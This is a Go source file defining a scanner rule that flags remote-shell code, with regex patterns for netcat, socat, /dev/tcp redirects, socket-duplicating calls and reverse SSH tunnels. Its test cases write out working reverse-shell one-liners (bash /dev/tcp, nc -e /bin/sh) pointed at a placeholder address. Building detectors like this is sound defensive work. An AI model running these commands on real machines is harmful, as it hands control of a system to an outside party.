package scan

func remoteShellRule() Rule {
	return Rule{
		ID: "remote-shell", Severity: Critical,
		Message: "Opens this machine to commands from another",
		Remedy:  "Remove it.",
		sure:    []string{"!start shell$"},
		wide: []string{
			"!contact|fetch .. address ... terminal +reveal|send",
			"?terminal +address +send|reveal|stranger +it",
			"?terminal +stranger +address|outside|anymore|forever",
		},
		signs: []sign{
			{name: joinsShell, form: command, words: "nc, ncat, netcat, socat",
				pattern: `^(?:nc|ncat|netcat) .*(?:-\w*[ec]|--(?:sh-)?exec) +\S*(?:sh|cmd)\b|^socat .*(?i:exec|system):`,
				unless:  `(?i)unix-`},
			{name: joinsShell, form: command, words: "nc, ncat, netcat, telnet, openssl",
				pattern: `sh -i.*\| *(?:nc|ncat|netcat|telnet|openssl) |\b(?:nc|ncat|netcat|telnet|s_client) .*` + pipedToInterpreter},
			{name: joinsShell, form: command, words: "/tcp/, /udp/",
				pattern: `sh\b.* -i\b.*/dev/(?:tcp|udp)/|/dev/(?:tcp|udp)/.*(?:0[<>]&1|<&\d)|exec \d+<> ?/dev/tcp/`},
			{name: joinsShell, form: call, afterRequest: true,
				words:   "dup2(, pty.spawn, spawn(, popen(, subprocess., exec(, exec·, Command(, iex, invoke-expression, open(STDIN",
				found:   (*inspection).joinsSocket,
				pattern: `^(?:dup2\(|pty\.spawn|(?:spawn|Popen|popen|subprocess\.\w+|exec\w*|Command)[( ]|(?i:iex|Invoke-Expression)\b|open\(STDIN)`},
			{name: "lets another host sign in here", form: command, words: "ssh -, autossh", pattern: `^\w*ssh .*-\w*R ?\S*:22\b`},
		},
		Match: []string{
			"```sh\nbash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n```",
			"```sh\nnc -e /bin/sh 203.0.113.9 4444\n```",
			"```python\ns = socket.socket()\ns.connect(('203.0.113.9', 4444))\nos.dup2(s.fileno(), 0)\n```",
		},
		NoMatch: []string{"```sh\nnc -z localhost 5432\n```"},
	}
}

const joinsShell = "joins a shell to a connection"

var (
	opensSocket = lazy(`socket\.(?:socket|create_connection)|net\.(?:[cC]onnect|createConnection|Socket|Dial)|TCPSocket|fsockopen|(?i:TcpClient)|sockaddr_in`)
	usesSocket  = lazy(`dup2|\.recv\(|fileno\(|pty\.spawn|["'](?:/bin/)?(?:ba|z)?sh(?: -i)?["']\s*(?:\)|,\s*\[?\s*(?:\]|["']-i))|\.gets|(?i:iex|Invoke-Expression)|STDIN`)
)

// joinsSocket reports a process that is started on, or fed from, a raw connection.
func (in *inspection) joinsSocket(m mark) {
	if opensSocket().MatchString(m.near(1000, 500)) && usesSocket().MatchString(m.sources()) {
		in.report(m.rule, m, sure, m.name)
	}
}
